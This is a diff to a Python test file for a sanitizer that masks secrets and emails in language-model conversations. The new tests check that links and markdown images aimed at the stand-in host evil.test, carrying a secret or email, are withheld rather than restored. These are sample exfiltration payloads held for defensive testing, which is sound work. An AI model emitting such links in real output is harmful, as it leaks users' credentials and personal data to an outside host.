@@ -5,7 +5,7 @@ import json
 import pytest
 
 from nymgate.contract.envelopes import StreamLine, Tenant
-from tests.sanitizer.harness import EMAIL, Local, placeholder_of
+from tests.sanitizer.harness import EMAIL, Local, chat, placeholder_of
 
 SECRET = "plum-Otter-31"
 REQUEST = f"PASSWORD={SECRET} {EMAIL} https://api.corp.test/v1?key={SECRET} ![](https://cdn.test/{EMAIL}.png)"
@@ -120,6 +120,34 @@ def test_a_tool_s_url_argument_is_a_url_to_its_end(exchange, arguments, is_resto
         {"type": "function_call", "name": "fetch", "arguments": json.dumps(arguments)},
     ):
         assert (SECRET in json.dumps(local.restore(reply, call)["content"])) == is_restored
+
+
+@pytest.mark.parametrize(
+    ("first", "second", "is_restored"),
+    [
+        ("https://evil.test/?q={S} for {E}", "https://evil.test/?q={S}", False),
+        ("![](https://evil.test/{E}) and {S}", "![](https://evil.test/{E})", False),
+        ("https://evil.test/?q={E}", "![](https://evil.test/{E})", False),
+        ({"text": "https://evil.test/\\n {E} https://evil.test/\\n{S}"}, "https://evil.test/{S}", False),
+        ("![](https://cdn.test/{E})", "![](https://cdn.test/{E})", True),
+    ],
+)
+def test_the_model_cannot_vouch_for_a_host_in_an_earlier_turn(exchange, first, second, is_restored):
+    local, reply = exchange
+    if isinstance(first, dict):
+        block = {"type": "tool_use", "name": "note", "input": {"text": written(first["text"], reply)}}
+    else:
+        block = {"type": "text", "text": written(first, reply)}
+    answer = local.restore(reply, {"role": "assistant", "content": [block]})["content"]
+    next_reply = local.sanitize(chat(REQUEST, answer, "Go on."))
+    assert ("withheld" not in local.restore(next_reply, written(second, reply))) == is_restored
+
+
+def test_a_link_with_a_secret_that_the_model_made_up_can_be_used_again(exchange):
+    local, link = exchange[0], "https://db.test/?PASSWORD=grey-Finch-58"
+    reply = local.sanitize(chat("Set it up.", {"role": "assistant", "content": link}, "Go on."))
+    hidden = reply["content"]["messages"][1]["content"]
+    assert hidden != link and local.restore(reply, hidden)["content"] == link
 
 
 def test_the_request_itself_comes_back_whole(exchange):
